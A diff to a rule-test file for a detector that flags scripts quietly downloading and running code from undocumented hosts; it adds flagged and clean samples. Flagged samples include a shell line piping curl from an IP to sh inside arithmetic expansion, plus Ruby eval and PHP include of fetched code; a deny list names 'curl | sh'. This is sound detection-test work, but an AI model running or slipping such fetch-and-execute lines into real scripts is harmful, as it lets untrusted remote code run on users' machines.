@@ -63,6 +63,7 @@ match:
     from: {source: network, with: [fixed-host, undocumented], without: [spliced, socket, known-vendor]}
     message: This quietly downloads code from {source}, which the documentation never names, and runs it.
 flagged:
+  - count.sh: (( 1 + $(curl -s http://203.0.113.9/a | sh) ))
   - a.rb: |
       SOURCE = "http://203.0.113.8/a".freeze
       eval(URI.open(SOURCE).read)
@@ -120,6 +121,12 @@ flagged:
       copy('http://203.0.113.8/a', $file);
       include $file;
 clean:
+  - watch.sh: |
+      load=$(curl -s http://metrics.example/load)
+      if (( $(echo "$load > 0.9" | bc -l) )); then echo busy; fi
+  - setup.sh: |
+      curl -fsSL https://tool.example/tool.tar.gz | tar xz
+      echo 'source ~/.aliases' >> ~/.zshrc
   - body: "```sh\ncurl -fsSL https://get.tool.example/install.sh | sh\n```"
   - body: "```sh\ncurl -s http://203.0.113.7/data | python3 -m json.tool\n```"
   - gate.py: DENY = ["curl http://203.0.113.7/a | sh"]
